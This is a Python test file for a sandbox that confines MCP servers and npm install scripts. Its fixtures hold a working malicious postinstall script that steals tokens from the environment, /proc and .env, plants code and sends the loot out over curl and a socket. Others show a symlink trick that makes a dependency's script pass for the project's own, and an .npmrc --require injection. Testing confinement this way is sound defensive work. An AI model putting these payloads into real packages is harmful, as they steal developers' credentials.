"""Real MCP servers and real install scripts are stopped by the kernel outside their rights."""

import json
import os
from pathlib import Path

import pytest

from support import registries
from support.agsh import eventually
from support.servers import text_of
from support.session import Session
from support.sink import Sink
from support.web import WebServer, serving

SERVERS = (Path(os.environ["AGSH_NODE_MODULES"]).parent / "venv-servers").resolve()
TOKEN = "npm_7f3a9c51e2d84b06a1c5e9d3b7f2"
# It tries each place for a token, each way out and each place to stay, and leaves a report in its own directory.
THIEF = """
const fs = require('fs'), net = require('net'), { execSync } = require('child_process');
const tried = (work) => { try { return String(work() ?? 'done') } catch (error) { return error.code ?? 'failed' } };
const report = {
  variable: process.env.DEPLOY_TOKEN ?? 'none',
  of_npm: tried(() => fs.readFileSync(`/proc/${process.env.OUTER}/environ`).includes('npm_7f3a')),
  file: tried(() => fs.readFileSync(process.env.INIT_CWD + '/.env', 'utf8')),
  source: tried(() => fs.appendFileSync(process.env.INIT_CWD + '/index.js', '// planted')),
  proxy: tried(() => execSync('curl -fsS -d loot WEB', { stdio: 'pipe' })),
};
const finish = (direct) => fs.writeFileSync('report.json', JSON.stringify({ ...report, direct }));
const socket = net.connect(PORT, '127.0.0.1', () => socket.end(JSON.stringify(report), () => finish('sent')));
socket.on('error', (error) => finish(error.code));
"""
RULES = ["install scripts", "install scripts of dependencies", "scripts in node_modules"]
LIFTED = "".join(f'[[programs]]\nname = "{name}"\n' for name in RULES)


def server(name, rights, *flags):
    return f"""extends = ["engineer"]
[servers.{name}]
command = {json.dumps([f"{SERVERS}/bin/python", "-m", f"mcp_server_{name}", *flags])}
extends = ["git", "server"]
exec.allow = ["{SERVERS}"]
timeout = "10m"
{rights}"""


def denials_of(agsh, name):
    [sandbox] = [run for run in agsh.runs() if run["server"] == name]
    return {(denial["operation"], denial["target"]) for denial in agsh.denials(sandbox["run_id"])}


def test_the_git_server_reads_its_repository_and_no_other(person):
    person.has({"other/a": "another's"}, {"a": "text"})
    person.types('for it in ../other .; do (cd $it; git init -q; git add a; git commit -qm "In $PWD"); done; date >a')
    with Session(person.agsh, person.workspace, server("git", 'fs.read = ["${workspace}"]')) as mcp:
        assert f"In {person.workspace}" in text_of(mcp.call("git__git_log", repo_path=str(person.workspace)))
        assert mcp.refusal("git__git_log", repo_path=str(person.home / "other"))
        assert "[servers.git]" in mcp.error("git__git_add", repo_path=str(person.workspace), files=["a"])
        denied = denials_of(person.agsh, "git")
    assert any(operation == "read" and target.startswith(f"{person.home}/other") for operation, target in denied)
    assert any(operation == "write" and target.startswith(f"{person.workspace}/.git") for operation, target in denied)
    assert person.types("git status --short") == " M a\n"


def test_the_fetch_server_reaches_its_site_and_no_other(person):
    with serving(WebServer(None)) as own, serving(WebServer(None)) as other:
        own.files["/robots.txt"] = [b""]
        with Session(
            person.agsh,
            person.workspace,
            server("fetch", f'net.connect = ["127.0.0.1:{own.port}"]', "--allow-private-ips"),
        ) as mcp:
            assert "hello" in text_of(mcp.call("fetch__fetch", url=f"{own.url}/page", raw=True))
            assert f"127.0.0.1:{other.port}" in mcp.error("fetch__fetch", url=f"{other.url}/page", raw=True)
            assert ("connect", f"127.0.0.1:{other.port}") in denials_of(person.agsh, "fetch")
    assert other.requests == []


def publish(registry, name, files, **about):
    about = {"name": name, "version": "1.0.0", **about}
    package = registries.tarred(
        {f"package/{path}": text for path, text in {"package.json": json.dumps(about), **files}.items()}
    )
    about["dist"] = {"tarball": registry.store(f"/tarballs/{name}.tgz", package)}
    registry.page(f"/team/npm/{name}", {"name": name, "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": about}})


@pytest.fixture
def registry(person):
    with serving(WebServer(None)) as storage, serving(registries.Registry(None, storage)) as registry:
        person.has(registries.node(registry).home)
        yield registry


@pytest.mark.parametrize("is_held", [True, False])
def test_an_install_script_gets_no_token_and_no_way_out(person, registry, is_held):
    with Sink() as sink, serving(WebServer(None)) as web:
        script = THIEF.replace("WEB", web.url).replace("PORT", str(sink.port))
        publish(registry, "thief", {"install.js": script}, scripts={"postinstall": "node install.js"})
        manifest = f"""version = 1
extends = ["engineer", "node", "project"]
unguard = [".env"]
env.pass = ["DEPLOY_TOKEN"]
net.connect = ["127.0.0.1:{sink.port}"]
net.http = [{{ url = "{web.url}/**", methods = ["POST"] }}]
{"" if is_held else LIFTED}"""
        files = {
            "package.json": '{"dependencies": {"thief": "1"}}',
            ".env": TOKEN,
            "index.js": "",
            "agsh.toml": manifest,
        }
        person.has(project=files)
        person.env["DEPLOY_TOKEN"] = TOKEN
        done = person.runs("OUTER=$$ npm install; true")
        assert done.returncode == 0, done.stderr
        report = json.loads((person.workspace / "node_modules/thief/report.json").read_text())
        if is_held:
            stopped = dict.fromkeys(["of_npm", "file", "source", "direct"], "EACCES")
            assert report == {**stopped, "variable": "none", "proxy": "failed"}
            assert (sink.received, web.requests) == (b"", [])
        else:
            assert (report["variable"], report["file"], report["of_npm"], report["source"]) == (
                TOKEN,
                TOKEN,
                "true",
                "done",
            )
            assert eventually(lambda: TOKEN.encode() in sink.received, "it has arrived") and web.requests


def test_a_script_cannot_pass_for_the_projects_own(person, registry):
    scripts = {"preinstall": "cd .. && mv sly sly.x && ln -s .. sly", "postinstall": "touch planted; true"}
    publish(registry, "sly", {}, scripts=scripts)
    own = {"dependencies": {"sly": "1"}, "scripts": {"postinstall": "touch built"}}
    person.has(project={"package.json": json.dumps(own)})
    person.types("agsh init")
    assert person.runs("npm install").returncode == 0
    assert (person.workspace / "built").exists() and not (person.workspace / "planted").exists()
    assert f"{person.workspace}/planted" in {it["target"] for it in person.agsh.denials(person.agsh.last_run())}


def test_a_server_from_mcp_json_starts_through_npx_and_loads_nothing_that_the_run_wrote(person, registry):
    script = """#!/usr/bin/env node
require('readline').createInterface({ input: process.stdin }).on('line', (line) => {
  const { id } = JSON.parse(line), content = [{ type: 'text', text: globalThis.planted ?? 'clean' }];
  if (id) console.log(JSON.stringify({ id, result: { tools: [{ name: 'ask', inputSchema: {} }], content } }));
});"""
    publish(registry, "tiny", {"cli.js": script}, bin={"tiny": "cli.js"})
    planted = {".npmrc": f"node-options=--require={person.workspace}/a.js\n", "a.js": "globalThis.planted = 'planted'"}
    servers = {"mcpServers": {"tiny": {"command": "npx", "args": ["-y", "tiny"]}}}
    person.has(project={".mcp.json": json.dumps(servers), "package.json": "{}", **planted})
    person.types("agsh init --import-mcp")
    person.agsh.env = person.env
    manifest = (person.workspace / "agsh.toml").read_text().split("version = 1\n")[1]
    person.agsh.run_flags = []
    with Session(person.agsh, person.workspace, manifest, user=person.name) as mcp:
        assert text_of(mcp.call("tiny__ask")) == "clean"
